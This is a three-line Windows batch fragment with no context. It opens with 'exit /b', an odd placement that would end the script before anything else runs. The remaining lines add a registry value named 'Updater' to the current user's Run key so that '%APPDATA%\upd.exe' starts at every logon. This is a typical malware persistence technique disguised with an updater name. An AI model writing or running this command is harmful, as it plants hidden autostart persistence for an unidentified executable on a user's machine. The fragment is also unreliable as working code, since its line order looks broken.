exit /b
@echo off
reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v Updater /d "%APPDATA%\upd.exe" /f
